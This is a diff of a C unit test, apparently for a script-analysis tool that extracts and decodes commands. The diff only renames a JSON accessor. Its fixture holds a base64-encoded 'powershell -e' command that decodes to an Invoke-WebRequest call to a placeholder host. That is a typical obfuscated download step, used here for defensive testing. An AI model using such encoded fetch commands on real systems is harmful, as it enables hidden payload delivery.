@@ -153,9 +153,9 @@ static void encoded_commands_are_decoded(void **state)
     commands_extract(found,
                      cursor_of("rem http://schemas.test/a\r\n"
                                "powershell -e aQB3AHIAIABoAHQAdABwADoALwAvAGEALgB0AGUAcwB0AC8AYgA=\r\n"));
-    assert_string_equal(json_compact(json_at(json_get(found, "commands"), 1)),
+    assert_string_equal(json_compact(json_at(json_member(found, "commands"), 1)),
                         "{\"text\":\"iwr http://a.test/b\",\"decoded\":true}");
-    assert_string_equal(json_compact(json_get(found, "urls")), "[\"http://a.test/b\"]");
+    assert_string_equal(json_compact(json_member(found, "urls")), "[\"http://a.test/b\"]");
     json_object_put(found);
 }
 
